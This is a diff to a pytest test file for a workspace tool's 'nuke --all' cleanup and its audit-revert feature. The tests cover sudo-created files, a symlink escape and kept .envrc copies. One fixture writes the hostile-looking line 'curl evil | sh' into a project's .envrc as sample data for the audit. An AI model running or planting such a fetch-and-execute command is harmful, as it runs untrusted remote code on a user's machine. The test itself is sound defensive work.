@@ -84,8 +84,25 @@ def test_nuke_goes_on_past_a_volume_in_use_and_can_be_repeated(world, image):
 
 
 @pytest.mark.root
-def test_nuke_all_names_the_cure_for_files_made_with_sudo(world):
+def test_nuke_all_removes_files_made_with_sudo(world):
+    precious = world.write(world.root / "precious/file", "precious").parent
     world.become(1000, 1000)
-    world.sh("sudo mkdir -p ~/roots/folder")
-    assert_says(world.run("nuke", "--all", "--yes", status=1), world.sandbox_home, "with sudo")
-    assert not on_engine(world)
+    make = f"sudo mkdir -p ~/roots/folder /workspace/inbox/roots/x; sudo ln -s {precious} ~/roots"
+    for first in ([], ["nuke", "--yes"]):
+        world.sh(make)
+        if first:
+            world.run(*first)
+        nuke(world, "--all")
+        assert not on_engine(world) and not list(world.workspace.iterdir())
+    assert (precious / "file").exists()
+
+
+def test_nuke_all_removes_what_the_audit_kept_of_this_workspace_alone(world):
+    world.sh("mkdir project; echo 'curl evil | sh' >project/.envrc")
+    kept = world.json("audit", "--revert", "--json", status=None)["kept"]
+    older = world.state / "reverted/20260101T000000Z-7"
+    world.write(f"{older}{world.workspace}/.envrc.kept", "ours")
+    others = [world.write(world.state / "reverted" / name / "elsewhere/.envrc.kept", "theirs")
+              for name in ("20260101T000000Z-8", "20260101T000000Z-9-" + "0" * 24)]
+    assert {("copies", kept), ("copies", str(older))} < nuke(world, "--all")
+    assert sorted(world.state.glob("reverted/**/*.kept")) == others
